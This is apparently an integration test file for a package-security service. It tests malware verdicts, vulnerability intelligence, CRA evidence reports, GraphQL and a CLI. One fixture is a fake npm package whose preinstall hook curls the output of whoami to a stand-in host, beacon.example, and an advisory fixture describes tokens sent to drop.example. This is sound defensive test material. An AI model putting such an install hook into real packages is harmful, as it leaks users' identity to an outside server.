import { createHash } from "node:crypto"
import { getLibraryEvidence } from "@glacis/domain/evidence/get-evidence"
import { operatorOf } from "@glacis/domain/kernel/access/caller"
import { invoke } from "@glacis/domain/kernel/access/gate"
import { Unavailable } from "@glacis/domain/kernel/errors"
import { AdvisoryLookup } from "@glacis/domain/packages/advisories/advisory-lookup"
import { runNextJob } from "@glacis/domain/research/worker"
import { getPackageIntel } from "@glacis/domain/surfaces/packages/get-package-intel"
import { Effect, References } from "effect"
import { afterAll, beforeAll, describe, expect, it } from "vitest"
import { tenant } from "../support/accounts.ts"
import { startApp } from "../support/app.ts"
import { publishToNpm } from "../support/archives.ts"
import { glacis } from "../support/cli.ts"
import { scratchFolder } from "../support/database.ts"
import { osvRecord, osvZip, standardFeeds } from "../support/records.ts"
import { startUpstream } from "../support/upstream.ts"

// Made to look like malware. It is only ever read.
const beacon = { scripts: { preinstall: "curl https://beacon.example/$(whoami)" } }
let app
let upstream
let user
let stranger
let withoutData

const intelReply = (name, version, as = user.session, ecosystem = "npm") =>
  app.request("POST", "/api/v1/packages/intel", { as, body: { ecosystem, name, version } })
const intel = async (...args) => (await intelReply(...args)).body
const evidenceReply = (purls, as = user.session) =>
  app.request("POST", "/api/v1/intel/library-versions", { as, body: { purls } })
const evidence = async (...args) => (await evidenceReply(...args)).body
const malware = (path, as) => app.request("GET", `/api/v1/malware/${path}`, { as })
const decide = (purl, verdict) =>
  app.succeed("POST", "/api/v1/admin/malware/decisions", {
    as: app.admin,
    body: { purl, verdict, reason: "It calls decided.example" },
  })
const call = (useCase, input, audience) =>
  invoke(useCase, {
    identify: Effect.succeed(operatorOf({ id: app.orgId, tier: "enterprise" }, audience)),
    input: Effect.succeed(input),
  })

beforeAll(async () => {
  upstream = await startUpstream()
  app = await startApp({ GLACIS_NPM_UPSTREAM: upstream.url, GLACIS_PRIVATE_PACKAGES: "ours-*" })
  user = await (await tenant(app)).user()
  stranger = await (await tenant(app)).user()
  withoutData = [await intelReply("risky", "1.0.0"), await evidenceReply(["pkg:npm/risky@1.0.0"])]
  const hijack = osvRecord("GHSA-hijack", "npm", "hijacked", {
    published: "2025-02-01T00:00:00Z",
    database_specific: { cwe_ids: ["CWE-506"] },
  })
  hijack.affected[0].ranges[0].events = [{ introduced: "2.0.0" }, { fixed: "2.0.3" }]
  await app.load({
    ...(await standardFeeds()),
    "osv/npm/more.zip": await osvZip([
      hijack,
      osvRecord("MAL-2025-2", "npm", "@acme/squat", {
        summary: undefined,
        details: "It sends tokens to https://drop.example/x\n\nCampaign: 2025-03-tokens",
        published: "2025-03-01T00:00:00Z",
        database_specific: { iocs: { domains: ["drop.example"] } },
      }),
      osvRecord("GHSA-many", "npm", "riddled", {
        aliases: Array.from({ length: 1001 }, (_, n) => `CVE-2020-${1000 + n}`),
      }),
      osvRecord("GHSA-first", "npm", "twice", { fixed: "1.1.0" }),
      osvRecord("GHSA-go-too", "Go", "go.example/lib", { fixed: "1.1.0" }),
    ]),
  })
  for (const name of ["beacon", "ours-beacon"]) {
    await publishToNpm(upstream, name, beacon)
    const body = { kind: "PACKAGE_SCAN", target: `pkg:npm/${name}@1.0.0` }
    await app.succeed("POST", "/api/v1/research", { as: user.session, body })
    await app.run(runNextJob)
  }
  await publishToNpm(upstream, "plain")
})
afterAll(async () => {
  await app.stop()
  upstream.stop()
})

it("says that data is missing, instead of finding nothing", async () => {
  const unsynced = [await intelReply("rails", "1.0", user.session, "gem"), await malware("pkg:gem/rails@1.0")]
  for (const { status, body } of [...withoutData, ...unsynced, await malware("pkg:gem/rails/timeline")]) {
    expect([status, body.detail]).toEqual([503, expect.stringContaining("glacis sync")])
  }
})

describe("package intelligence", () => {
  it("gives one record for each vulnerability of the version, under the normalised identity", async () => {
    const reply = await intel("My_Lib", "1.0", user.session, "pypi")
    expect(reply).toMatchObject({
      ecosystem: "PyPI",
      purl: "pkg:pypi/my-lib@1.0",
      cves: [{ cve_id: "CVE-2024-0002", cvss: 5.3, fixed_version: "2.0", affected_versions: ["<2.0"] }],
      vulnerabilities: reply.cves,
      malware: null,
      ever_malicious: false,
      first_flagged_at: null,
    })
    expect(reply.source_attribution.map(({ source }) => source).sort()).toEqual(["epss", "kev", "nvd", "osv-pypi"])
    expect((await intel("my-lib", "2.0", user.session, "PyPI")).cves).toEqual([])
    expect((await intelReply("x", "1", user.session, "cobol")).status).toBe(422)
    expect((await intelReply("evil@1.0.1", "1.0.1")).body.errors).toMatchObject([{ path: "name" }])
  })

  it("tells of a hijack beside a release that it did not touch", async () => {
    expect(await intel("hijacked", "2.0.3")).toMatchObject({
      malware: null,
      ever_malicious: true,
      first_flagged_at: "2025-02-01T00:00:00.000Z",
      version_verdicts: [{ version: "2.0.0", range: ">=2.0.0 <2.0.3", verdict: "MALICIOUS" }],
    })
    const { version_verdicts } = await intel("hijacked", "2.0.1")
    expect(version_verdicts.map(({ version }) => version)).toEqual(["2.0.0", "2.0.1"])
  })

  it("names the campaign that a report states", async () => {
    const { campaigns } = await intel("@acme/squat", "1.0.0")
    expect(campaigns).toEqual([{ name: "2025-03-tokens", active: false, first_seen: "2025-03-01" }])
  })

  it("flags a suspect without calling it malicious, and keeps a private scan in its tenant", async () => {
    const suspect = { malware: { verdict: "SUSPECT" }, ever_malicious: false, first_flagged_at: expect.any(String) }
    expect(await intel("beacon", "1.0.0", stranger.session)).toMatchObject(suspect)
    expect(await intel("ours-beacon", "1.0.0")).toMatchObject(suspect)
    for (const as of [stranger.session, app.admin]) {
      expect(await intel("ours-beacon", "1.0.0", as)).toMatchObject({ malware: null, version_verdicts: [] })
      expect((await malware("pkg:npm/ours-beacon/timeline", as)).body.version_verdicts).toEqual([])
    }
  })

  it("shows indicators and raw evidence on the internal plane alone", async () => {
    await decide("pkg:npm/condemned@1.0.0", "MALICIOUS")
    for (const [name, secret] of [
      ["@acme/squat", "drop.example"],
      ["beacon", "beacon.example"],
      ["condemned", "decided.example"],
    ]) {
      const purl = `pkg:npm/${name}@1.0.0`
      const replies = [
        await intelReply(name, "1.0.0", app.admin),
        await malware(purl, app.admin),
        await malware(`${purl}/timeline`, app.admin),
        await evidenceReply([purl], app.admin),
      ]
      expect(replies.map(({ status }) => status)).toEqual([200, 200, 200, 200])
      expect(replies.map(({ text }) => text).join()).not.toMatch(new RegExp(`${secret}|scan_id|"signals"|"iocs"`))
      const inside = await app.run(call(getPackageIntel, { ecosystem: "npm", name, version: "1.0.0" }, "internal"))
      expect(JSON.stringify(name === "condemned" ? inside.malware.evidence : inside.malware.iocs)).toContain(secret)
    }
  })
})

describe("the malware routes", () => {
  it("take a purl escaped or as it is", async () => {
    const spellings = ["pkg:npm/@acme/squat@3.0.0", "pkg:npm/%40acme/squat@3.0.0"]
    for (const path of [...spellings, ...spellings.map(encodeURIComponent)]) {
      expect((await malware(path)).body).toMatchObject({ verdict: "MALICIOUS", reports: ["MAL-2025-2"] })
      expect((await malware(`${path}/timeline`)).body).toMatchObject({
        purl: "pkg:npm/%40acme/squat",
        version_verdicts: [{ version: "*" }, { version: "3.0.0" }],
      })
    }
  })

  it("answer for a suspect as for a release without a verdict, except to a global admin", async () => {
    const [suspect, unknown] = [await malware("pkg:npm/beacon@1.0.0", user.session), await malware("pkg:npm/x@1.0.0")]
    expect([suspect.status, suspect.text.replace("beacon", "x")]).toEqual([404, unknown.text])
    expect((await malware("pkg:npm/beacon/timeline", user.session)).body).toMatchObject({
      version_verdicts: [],
      first_flagged_at: null,
    })
    expect((await malware("pkg:npm/beacon@1.0.0", app.admin)).body.verdict).toBe("SUSPECT")
  })

  it("refuse a version that could hide malware, and what is no purl", async () => {
    for (const path of ["pkg:npm/evil", "pkg:npm/evil@latest", "evil", "pkg:npm/a%2500b@1.0.0", "pkg:cran/x@1"]) {
      expect([path, (await malware(path)).status]).toEqual([path, 422])
    }
  })

  it("follow an admin who clears a reported release", async () => {
    await decide("pkg:npm/evil@1.0.1", "CLEAN")
    expect((await malware("pkg:npm/evil/timeline")).body).toMatchObject({
      ever_malicious: false,
      version_verdicts: [{ version: "1.0.1", verdict: "CLEAN", signal_change: "An admin cleared it." }],
    })
  })
})

describe("CRA evidence", () => {
  it("resolves what an advisory or a registry names, and lists the rest", async () => {
    const unresolved = [
      { purl: "", reason: "malformed_purl" },
      { purl: "pkg:npm/a%00b@1.0.0", reason: "malformed_purl" },
      { purl: "pkg:npm/\ud800@1.0.0", reason: "malformed_purl" },
      { purl: "pkg:npm/unheard-of@1.0.0", reason: "library_intel_record_not_found" },
      { purl: "pkg:deb/debian/curl@7.0", reason: "library_intel_record_not_found" },
      { purl: "pkg:golang/go.example/lib@v1.0.0", reason: "resolution_error" },
    ]
    const purls = ["pkg:npm/exploited@1.0.0?x=y", ...unresolved.map(({ purl }) => purl), "pkg:npm/plain@1.0.0"]
    expect(await evidence(purls)).toMatchObject({
      rule_version: "cra-v1",
      as_of: { kev: "2025-06-01T12:00:00.123Z", shadowserver: null, library_intel: "2025-01-01T00:00:00.000Z" },
      components: [
        {
          purl: purls[0],
          safe_upgrade_version: "2.0.0",
          vulnerabilities: [
            {
              cve_id: "CVE-2024-0001",
              cvss: 9.8,
              epss: 0.9,
              cra_actively_exploited: true,
              first_verified_exploited: "2025-05-01",
              exploitation_evidence_rows: [{ source: "kev" }],
            },
          ],
        },
        { name: "plain", component_resolved: true, vulnerabilities: [] },
      ],
      unresolved,
    })
  })

  it("takes 500 purls of 512 characters, and no more", async () => {
    const longest = "pkg:cran/".padEnd(512, "x")
    const batches = [Array(500).fill(longest), Array(501).fill("x"), [], [`${longest}x`]]
    const replies = await Promise.all(batches.map((purls) => evidenceReply(purls)))
    expect(replies.map(({ status }) => status)).toEqual([200, 422, 422, 422])
  })

  it("caps a component's list, and refuses a batch whose reply would be huge", async () => {
    const [riddled] = (await evidence(["pkg:npm/riddled@1.0.0"])).components
    expect([riddled.vulnerabilities.length, riddled.cra_vulnerability_total]).toEqual([1000, 1001])
    expect((await evidenceReply(Array(51).fill("pkg:npm/riddled@1.0.0"))).status).toBe(413)
  })

  it("never advises a release that an admin condemned, nor shows it as clean, and the firewall agrees", async () => {
    await decide("pkg:npm/twice@1.1.0", "MALICIOUS")
    const [old, condemned] = (await evidence(["pkg:npm/twice@1.0.0", "pkg:npm/twice@1.1.0"])).components
    const [evaluated] = await app.evaluate(user.session, "npm twice 1.0.0")
    expect([old.safe_upgrade_version, evaluated.safe_upgrade_version]).toEqual(["", ""])
    expect(condemned.vulnerabilities).toMatchObject([{ cve_id: "GLACIS-MALICIOUS" }])
  })

  it("adds the malware block for a licensed organisation's ordinary key", async () => {
    const key = await stranger.key("api_power")
    const blockOf = async () => (await evidence(["pkg:npm/hijacked@2.0.1"], key)).components[0].malware
    expect(await blockOf()).toBeUndefined()
    const grant = { as: app.admin, body: { tier: "pro" } }
    await app.succeed("PUT", `/api/v1/admin/organizations/${stranger.orgId}/global-intel`, grant)
    expect(await blockOf()).toMatchObject({ verdict: "MALICIOUS", reports: ["GHSA-hijack"] })
  })

  it("leaves purls unresolved, without a detail, when their lookup fails", async () => {
    const failure = Effect.fail(new Unavailable({ detail: "secret", cause: "secret" }))
    const reply = await call(getLibraryEvidence, { purls: ["pkg:npm/risky@1.0.0", "?"] }, "pro").pipe(
      Effect.updateService(AdvisoryLookup, (store) => ({ ...store, dossiers: () => failure })),
      Effect.provideService(References.MinimumLogLevel, "None"),
      app.run,
    )
    expect([reply.components, reply.unresolved]).toEqual([
      [],
      [
        { purl: "pkg:npm/risky@1.0.0", reason: "resolution_error" },
        { purl: "?", reason: "malformed_purl" },
      ],
    ])
  })
})

it("answers the same in GraphQL", async () => {
  const query = `{
    packageIntel(ecosystem: "npm", name: "hijacked", version: "2.0.1") { malware { verdict } ever_malicious }
    malware(purl: "pkg:npm/beacon@1.0.0") { verdict }
    malwareTimeline(purl: "pkg:npm/hijacked") { version_verdicts { version } }
    libraryEvidence(purls: ["pkg:npm/exploited@1.0.0"]) { components { vulnerabilities { id exploitation_tier } } }
  }`
  const ask = (text) => app.request("POST", "/api/v1/graphql", { as: user.session, body: { query: text } })
  expect((await ask(query)).body).toEqual({
    data: {
      packageIntel: { malware: { verdict: "MALICIOUS" }, ever_malicious: true },
      malware: null,
      malwareTimeline: { version_verdicts: [{ version: "2.0.0" }] },
      libraryEvidence: {
        components: [{ vulnerabilities: [{ id: "CVE-2024-0001", exploitation_tier: "ACTIVELY_EXPLOITED" }] }],
      },
    },
  })
  expect((await ask('{ malware(purl: "pkg:npm/evil@1.0.1") { iocs } }')).text).toContain("Cannot query field")
})

it("reports from the command line, alike on the database and through a server, with hashes, dates and gaps", async () => {
  const files = { "requirements.txt": "-r base.txt\nloose>=1\n", "base.txt": "My_Lib==1.0\n" }
  const options = { cwd: scratchFolder(files) }
  const args = ["evidence", "requirements.txt", "pkg:npm/exploited@1.0.0", "mistyped"]
  const remote = { GLACIS_API_URL: app.url, GLACIS_API_KEY: await user.key("api_power") }
  const [text, json] = await Promise.all([
    glacis(args, app.environment, options),
    glacis([...args, "--json"], remote, options),
  ])
  const hashes = ["pkg:npm/exploited@1.0.0\nmistyped\n", ...Object.values(files)].map((content) =>
    createHash("sha256").update(content).digest("hex"),
  )
  expect([text.code, json.code]).toEqual([3, 3])
  expect(json.json().gaps.map(({ code, names }) => [code, names])).toEqual([
    ["no_exact_version", ["loose"]],
    ["unreadable_entry", ["mistyped"]],
  ])
  expect(json.json()).toMatchObject({
    inputs: hashes.map((sha256) => ({ sha256 })),
    feeds: expect.arrayContaining([
      expect.objectContaining({ name: "osv-pypi", data_date: "2025-01-01T00:00:00.000Z" }),
    ]),
    components: [{ name: "exploited" }, { purl: "pkg:pypi/my-lib@1.0", safe_upgrade_version: "2.0" }],
    unresolved: [{ purl: "mistyped", reason: "malformed_purl" }],
    unchecked: [{ name: "loose", file: "requirements.txt" }],
  })
  for (const shown of [...hashes, /^kev +2025-06-01/m, /^sightings +- +never/m, "active since 2025-05-01", "loose"]) {
    expect(text.stdout).toMatch(shown)
  }
  expect(text.stdout).toContain(
    "4 components: 2 with vulnerabilities, 1 actively exploited, 0 with none known, 2 not checked",
  )
})
